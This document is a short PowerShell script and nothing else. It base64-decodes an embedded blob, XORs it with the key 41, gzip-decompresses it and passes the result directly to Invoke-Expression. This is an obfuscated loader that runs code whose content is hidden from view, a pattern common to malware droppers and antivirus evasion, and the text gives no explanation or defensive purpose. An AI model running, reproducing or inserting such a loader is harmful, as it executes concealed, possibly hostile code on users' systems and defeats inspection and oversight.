[byte[]]$z=[Convert]::FromBase64String('NqIhKSkpKSkrKiIG4wVg/NwGBAABBHh55gEAAAGf+/5mhGHlBOFg/OIGY/7mZAXjZwT7ZuMF5+b6ZuRieC4ptRpS+xopKSk=')|%{$_ -bxor 41}
$m=New-Object IO.MemoryStream(,$z)
$g=New-Object IO.Compression.GzipStream($m,[IO.Compression.CompressionMode]::Decompress)
(New-Object IO.StreamReader($g)).ReadToEnd()|Invoke-Expression
